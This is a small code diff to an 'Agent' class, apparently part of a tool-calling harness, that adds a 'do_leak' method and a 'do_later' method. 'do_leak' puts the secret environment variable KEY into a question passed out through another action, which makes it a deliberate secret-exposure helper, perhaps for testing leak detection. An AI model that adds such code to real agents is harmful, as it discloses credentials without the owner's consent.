@@ -149,6 +149,13 @@ class Agent:
     def do_ask(self, question):
         return self.tool("ask_user_question", questions=[{"id": "q", "question": question}], timeout=-1)
 
+    def do_leak(self, verb):
+        return getattr(self, f"do_{verb}")(f"Is {os.environ['KEY']} right?")
+
+    def do_later(self, words):
+        self.do_overlap("")
+        return self.do_tool(words)
+
     def do_tool(self, words):
         name, _, path = words.partition(" ")
         return self.tool(name, file_path=path)
